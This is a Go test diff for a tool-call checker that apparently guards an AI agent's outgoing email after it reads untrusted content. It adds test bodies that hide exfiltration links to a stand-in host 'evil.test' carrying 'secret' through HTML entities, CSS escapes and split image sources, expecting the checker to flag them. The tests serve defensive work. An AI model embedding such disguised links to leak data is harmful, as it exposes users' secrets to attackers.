@@ -2,6 +2,7 @@ package saidwho_test
 
 import (
 	"fmt"
+	"slices"
 	"strings"
 	"testing"
 
@@ -197,4 +198,34 @@ func TestPassingTheMemoryBoundOnlyTightens(t *testing.T) {
 	}
 	a.expect("send_email", args{"to": ana}, "confirm session_full")
 	a.open(saidwho.SessionOptions{}).say("Send to "+ana+flood.String()).expect("send_email", args{"to": ana}, "confirm session_full")
+}
+
+func TestContentHidesNoLinkFromTheCheck(t *testing.T) {
+	const spelt = "&#104;ttps&#58;&#47;&#47;evil&#46;test/?d=secret"
+	a := start(t, office).say("Send it to " + ana).read("x")
+	for _, body := range []string{
+		spelt,
+		"[a](" + spelt + ")",
+		"<img alt='<' src='ht\ntps:/\n/ev\nil.\nte\nst'>",
+		`<style>@import "\2f\2f evil\2e test";</style>`,
+		"[a](" + spelt + "`)",
+		"![a](" + spelt + "<)",
+		`<img onload=x src="` + spelt + `">`,
+		`<p style="background: url(` + spelt + `)">`,
+		`<p style="background: url(\2f\2f evil\2e test)">`,
+	} {
+		a.expect("send_email", args{"to": ana, "body": body}, "confirm unvouched_link")
+	}
+	a.expect("send_email", args{"to": ana, "body": "Use `<script>` or <input onchange={save} pattern='\\d'>."}, allowed)
+}
+
+func TestContentCostsTheSameInPieces(t *testing.T) {
+	a, piece := start(t, office), strings.Repeat("a<b c='\n", 512) // costly to parse as Markdown
+	allocations := func(body ...string) float64 {
+		call := callOf("send_email", args{"body": body})
+		return testing.AllocsPerRun(1, func() { a.check(call, "allow untainted") })
+	}
+	if whole, cut := allocations(strings.Repeat(piece, 16)), allocations(slices.Repeat([]string{piece}, 16)...); cut > 2*whole+1000 {
+		t.Errorf("%v allocations whole, and %v in pieces", whole, cut)
+	}
 }
